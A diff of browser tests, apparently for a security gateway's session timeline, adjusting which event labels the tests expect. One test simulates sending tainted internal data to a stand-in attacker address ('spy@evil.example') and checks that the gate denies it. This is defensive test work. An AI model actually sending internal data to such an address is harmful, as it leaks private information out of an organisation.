@@ -128,7 +128,7 @@ def test_a_session_and_its_timeline_appear_live(gate, upstream, page):
     request(gate, session, "GET", "https://tracker.corp.example/api/tickets/7")
     expect(page.locator("#about")).to_contain_text("What tainted it")
     send(gate, session, To="spy@evil.example")
-    expect(page.locator(".timeline .pill")).to_have_text(["start", "note", "strip", "allow", "tainted", "deny"])
+    expect(page.locator(".timeline .pill:visible")).to_have_text(["note", "strip", "allow", "tainted", "deny"])
     expect(page.locator(".timeline .deny").first).to_contain_text("recipient_not_allowed")
 
 
@@ -142,9 +142,7 @@ def test_a_long_timeline_has_pages(gate, upstream, session, page):
     expect(rows.last).to_contain_text("approval_required")
     assert rows.count() == 201
     page.get_by_role("link", name="Earlier events").click()
-    expect(page.locator(".timeline li:visible .pill")).to_have_text(
-        ["start", "tainted", "note", "deny", "deny", "deny"]
-    )
+    expect(page.locator(".timeline li:visible .pill")).to_have_text(["tainted", "note", "deny", "deny", "deny"])
 
 
 def test_the_trifecta_diagram_follows_the_rules(gate, page, rules):
